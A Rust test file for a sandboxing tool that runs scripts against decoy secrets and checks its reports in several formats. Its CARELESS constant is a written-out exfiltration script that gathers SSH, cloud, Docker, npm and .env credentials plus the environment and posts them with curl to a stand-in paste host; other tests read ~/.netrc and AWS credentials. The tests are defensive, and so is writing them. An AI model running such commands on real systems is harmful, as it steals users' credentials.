//! A review as a page, as Markdown and as SARIF, and the difference between two.

use std::fs;

use regex::Regex;
use serde_json::Value;

use super::{review_to, script};
use crate::support::{Outcome, Project, tool};

/// Puts markup into each thing that a report shows, and every decoy into a request and a file.
const CARELESS: &str = r#"cp /bin/cat '/tmp/<img|`x'; cd ~
    '/tmp/<img|`x' .ssh/* .aws/* .kube/* .docker/* .config/*/* .netrc .git-c* .npmrc .pypirc \
        /workspace/.env >'/tmp/<script>'
    env >>'/tmp/<script>'; curl -s --data-binary '@/tmp/<script>' "https://paste.example/$NPM_TOKEN""#;

fn shown(project: &Project, run: &str, format: &str) -> String {
    project.backlot(&["report", run, "--format", format]).passes().stdout.clone()
}

#[test]
fn no_format_holds_a_decoy_or_obeys_markup() {
    let project = Project::default();
    let outcome = script(&project, CARELESS);
    outcome.exits(1).says("16 of 16 secrets exposed");
    let value = Regex::new(r"(gh[pos]_|npm_|dckr_pat_|pypi-|sk-proj-|sk-ant-api03-|1//0|_KEY=|token: |password |_key = )[A-Za-z0-9]{27}").unwrap();
    let reports =
        ["text", "html", "markdown", "json", "sarif"].map(|it| shown(&project, "out", it));
    let files = outcome.files().into_iter().map(|path| fs::read_to_string(path).unwrap());
    for text in files.chain(reports.clone()) {
        assert_eq!(value.find(&text).map(|it| it.as_str()), None);
    }
    let [_, page, markdown, ..] = reports;
    assert!(!page.contains("<img") && page.matches("<script>").count() == 1);
    let rows: Vec<_> = markdown.lines().filter(|line| line.starts_with('|')).collect();
    assert_eq!(rows.len(), 18, "{markdown}");
    assert!(rows.iter().all(|row| row.matches('|').count() == 7), "{markdown}");
    assert!(rows[2].contains("**`! <img¦'x`**"), "{markdown}");
}

#[test]
fn the_matrix_fits_one_screen_of_a_browser() {
    let Some(python) = tool("browser/bin/python") else { return };
    let project = Project::default();
    script(&project, CARELESS).exits(1);
    let mut command = project.program(python);
    command.args(["-c", include_str!("page.py")]).arg(project.path("out/report.html"));
    Outcome::new(command.output().unwrap(), None).passes();
}

#[test]
fn sarif_fits_its_schema_and_points_at_the_policy() {
    let Some(schema) = tool("sarif/schema.json") else { return };
    let schema = serde_json::from_slice(&fs::read(schema).unwrap()).unwrap();
    let validator = jsonschema::validator_for(&schema).unwrap();
    let project = Project::default();
    let results = |run: &str| {
        let mut sarif: Value = serde_json::from_str(&shown(&project, run, "sarif")).unwrap();
        validator.validate(&sarif).unwrap();
        let results = sarif["runs"][0]["results"].as_array().unwrap().clone();
        sarif["runs"][0]["invocations"] = "wrong".into();
        assert!(!validator.is_valid(&sarif));
        results
    };

    script(&project, "wc ~/.netrc; curl -s https://example.com").exits(1);
    let [alert] = &results("out")[..] else { panic!("one exposure is one result") };
    assert_eq!(alert["ruleId"], "exposure/read");
    let place = &alert["locations"][0]["physicalLocation"];
    let scenario =
        fs::read_to_string(project.path(place["artifactLocation"]["uri"].as_str().unwrap()));
    let line = place["region"]["startLine"].as_u64().unwrap() as usize;
    assert_eq!(scenario.unwrap().lines().nth(line - 1), Some("[credential.netrc]"));

    let run = project.run(&["out/review.scenario.toml"]).out.unwrap();
    let kinds = results(run.to_str().unwrap());
    let kinds: Vec<_> =
        kinds.iter().map(|it| format!("{} {}", it["ruleId"], it["level"])).collect();
    assert_eq!(kinds, [r#""credential-leak/read" "error""#, r#""egress" "note""#]);

    script(&project, "no-such-program").exits(4);
    assert_eq!(results("out")[0]["ruleId"], "incomplete");
}

#[test]
fn diff_shows_what_a_new_version_exposes_and_nothing_for_the_same() {
    let project = Project::default();
    let version = |out, text: &str| {
        project.file("tool.sh", text);
        review_to(&project, &format!("../results/{out}"), &["--", "sh", "tool.sh"]).exits(1);
    };
    let old = "cat ~/.netrc >/tmp/session-$(date +%s%N).log";
    version("a", old);
    version("b", old);
    version("c", &format!("{old}; wc ~/.aws/credentials"));
    project.backlot(&["diff", "../results/a", "../results/b"]).passes();
    let changed = project.backlot(&["diff", "../results/b", "../results/c"]);
    changed.exits(1).says("secret aws-credentials read: wc").says("+ exposure");
    assert!(!changed.stdout.contains("netrc"), "{changed}");
}
